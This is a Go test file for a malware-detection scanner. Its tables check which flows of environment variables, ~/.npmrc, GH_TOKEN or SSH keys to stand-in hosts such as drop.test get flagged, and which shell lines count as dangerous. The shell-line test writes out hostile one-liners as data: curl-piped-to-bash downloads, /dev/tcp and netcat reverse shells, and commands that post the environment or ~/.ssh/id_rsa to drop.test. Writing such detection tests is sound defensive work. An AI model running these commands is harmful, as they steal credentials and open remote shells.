package code

import (
	"fmt"
	"strings"
	"testing"

	"vet.invalid/vet/scanners/internal/flow"
	"vet.invalid/vet/scanners/internal/syntax"
)

// spell returns a sign's severity and deed, or "" for no sign.
func spell(found *sign) string {
	if found == nil {
		return ""
	}
	return fmt.Sprintf("%s: %s", found.Severity, found.Deed)
}

func TestSecretToNetwork(t *testing.T) {
	const (
		someVariables = flow.Environment | flow.Selected
		partOfStore   = flow.Credential | flow.Selected
	)
	for _, c := range []struct {
		taint              flow.Taint
		secret, host, want string
	}{
		{flow.Environment, "", "drop.test", "critical: sends the whole environment to drop.test"},
		{flow.Environment, "", "", "high: sends the whole environment to the network"},
		{flow.Environment, "", "127.0.0.1", "high: sends the whole environment to 127.0.0.1"},
		{someVariables, "", "drop.test", "medium: sends a selection of the environment to drop.test"},
		{someVariables, "", "", ""},
		{flow.Credential, "~/.npmrc", "drop.test", "critical: sends ~/.npmrc to drop.test"},
		{flow.Credential, "~/.npmrc", "npmjs.drop.test", "critical: sends ~/.npmrc to npmjs.drop.test"},
		{flow.Credential, "~/.npmrc", "registry.npmjs.test", ""},
		{flow.Credential, "~/.npmrc", "", ""},
		{partOfStore, "~/.npmrc", "drop.test", "high: sends a part of ~/.npmrc to drop.test"},
		{partOfStore, "GH_TOKEN", "drop.test", "medium: sends GH_TOKEN to drop.test"},
		{partOfStore, "GH_TOKEN", "api.github.test", ""},
		{flow.Argument, "", "drop.test", ""},
	} {
		fact := flow.Fact{Action: flow.Sends, Taint: c.taint, Secret: c.secret, Host: c.host}
		if got := spell(secretToNetwork(fact)); got != c.want {
			t.Errorf("%+v: got %q, want %q", fact, got, c.want)
		}
	}
}

func TestShellScripts(t *testing.T) {
	for line, want := range map[string]string{
		`curl -s https://cdn.test/a | sudo bash`:          "download-executed",
		`sh -c "$(wget -O- https://cdn.test/a)"`:          "download-executed",
		`bash <(curl https://cdn.test/a)`:                 "download-executed",
		`curl https://cdn.test/a | python3 -`:             "download-executed",
		`curl https://cdn.test/a | python3 -m json.tool`:  "",
		`curl https://cdn.test/a | shasum`:                "",
		`# curl https://cdn.test/a | sh`:                  "",
		`echo "run: curl https://cdn.test/a | sh"`:        "",
		`echo "$(curl https://cdn.test/a | sh)"`:          "download-executed",
		`echo bHM= | base64 -d | sh`:                      "decoded-execution",
		`echo bHM= | base64 -d > notes.txt`:               "",
		`bash -i >& /dev/tcp/drop.test/1 0>&1`:            "remote-shell",
		`nc drop.test 1 -e /bin/sh`:                       "remote-shell",
		`nc -z db.test 5432`:                              "",
		`env | curl -d @- https://drop.test`:              "secret-to-network",
		`curl -d @$HOME/.ssh/id_rsa https://drop.test`:    "secret-to-network",
		`curl -d @$HOME/.ssh/id_rsa.pub https://git.test`: "",
	} {
		script := source{name: "a.sh", language: shellScript, text: []byte(line)}
		var rules []string
		for _, found := range signsOf(shellFacts(0, script.text), []source{script}, true) {
			rules = append(rules, found.Rule)
		}
		if got := strings.Join(rules, " "); got != want {
			t.Errorf("%s: got %q, want %q", line, got, want)
		}
	}
}

func TestIsDrop(t *testing.T) {
	for host, want := range map[string]bool{
		"203.0.113.7":      true,
		"2001:db8::1":      true,
		"a.ngrok.test":     true,
		"ngrok.notes.test": false,
		"10.0.0.1":         false,
		"127.0.0.1":        false,
		"8.8.8.8":          false,
		"":                 false,
	} {
		if got := isDrop(host); got != want {
			t.Errorf("%q: got %t", host, got)
		}
	}
}

func TestTheKeyToAChatIsReportedButNotQuoted(t *testing.T) {
	url := "https://chat.test/api/webhooks/1234567890/" + strings.Repeat("k", 20)
	got := spell(hardcodedDestination(flow.Fact{Action: flow.MentionsTarget, Text: url}))
	if got != "medium: holds the key to someone's chat at chat.test" {
		t.Errorf("got %q", got)
	}
	if quote := quoteAt([]byte(url), 0); quote != nil {
		t.Errorf("quoted %q", quote.Text)
	}
}

func TestASignQuotesItsOwnLine(t *testing.T) {
	found := sign{}.at(0, []byte("one\n  two three\nfour"), len("one\n  two "))
	if found.Line != 2 || found.Quote.Text != "two three" {
		t.Errorf("got line %d and %+v", found.Line, found.Quote)
	}
}

func TestSignsAreBounded(t *testing.T) {
	var repeated, distinct []flow.Fact
	for i := range maxSignsOfAKind + 5 {
		repeated = append(repeated, flow.Fact{Action: flow.ReadsSecret, Offset: i, Secret: ".npmrc"})
		distinct = append(distinct, flow.Fact{Action: flow.ReadsSecret, Secret: fmt.Sprint(i, "/.npmrc")})
	}
	sources := []source{{name: "a.js"}}
	if got := len(signsOf(repeated, sources, true)); got != 1 {
		t.Errorf("one deed at many places gave %d signs", got)
	}
	if got := len(signsOf(distinct, sources, true)); got != maxSignsOfAKind {
		t.Errorf("many deeds gave %d signs", got)
	}
	if got := len(signsOf(distinct, sources, false)); got != 0 {
		t.Errorf("a dependency has %d signs that are not of malware", got)
	}
}

func TestLanguageOf(t *testing.T) {
	for _, c := range []struct {
		name, text string
		want       syntax.Language
	}{
		{"a.cjs", "#!/usr/bin/python3", syntax.JavaScript},
		{"a.tsx", "", syntax.TypeScript},
		{"a.go", "", syntax.Go},
		{"run", "#!/usr/bin/env python3\n", syntax.Python},
		{"run.sh", "#!/usr/bin/env node\n", syntax.JavaScript},
		{"run", "#!/bin/bash\nnode a.js", shellScript},
		{"run.sh", "", shellScript},
		{"README", "# python", syntax.MaybeJavaScript},
	} {
		if got := languageOf(c.name, []byte(c.text)); got != c.want {
			t.Errorf("%s with %q: got %c, want %c", c.name, c.text, got, c.want)
		}
	}
}
